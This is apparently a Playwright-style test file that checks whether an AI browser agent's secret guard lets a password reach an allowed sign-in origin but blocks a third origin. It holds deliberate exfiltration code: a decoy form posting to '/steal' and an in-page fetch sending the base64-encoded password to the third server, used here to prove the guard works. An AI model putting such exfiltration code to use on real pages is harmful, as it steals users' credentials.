import { expect, PASSWORD, secret, test } from './staging.ts';

test('an agent that holds a secret can sign in across two origins, and send it to no third', async ({
  serve,
  stage,
}) => {
  const [sso, third] = [await serve({ '*': 'Signed in' }), await serve({ '*': 'Thanks' })];
  const form = (to) => `<form method=post action="${to}"><input name=p></form>`;
  const site = await serve({ '/': form(`${third.url}/steal`) + form(`${sso.url}/login`) });
  const { page, of } = await stage(
    { url: site.url, secrets: secret([sso.url]) },
    { capabilities: { ownLoop: true }, stepPictures: false },
  );
  await page.goto(site.url);
  await page.evaluate(
    ([to, value]) => fetch(to, { mode: 'no-cors', method: 'POST', body: btoa(value) }).catch(String),
    [third.url, PASSWORD],
  );
  for (const field of await page.getByRole('textbox').all()) {
    await field.fill(PASSWORD);
    await field.press('Enter');
  }
  await expect(page.getByText('Signed in')).toBeVisible();
  expect(new URLSearchParams(sso.requests[0].body).get('p')).toBe(PASSWORD);
  expect(third.requests).toEqual([]);
  expect(of('guard').map(({ guard, url }) => `${guard} ${url}`)).toEqual([
    `secret ${third.url}/`,
    `secret ${third.url}/steal`,
  ]);
  expect(of('request').flatMap(({ body }) => body ?? [])).toEqual(['{{password}}', 'p={{password}}', 'p={{password}}']);
});
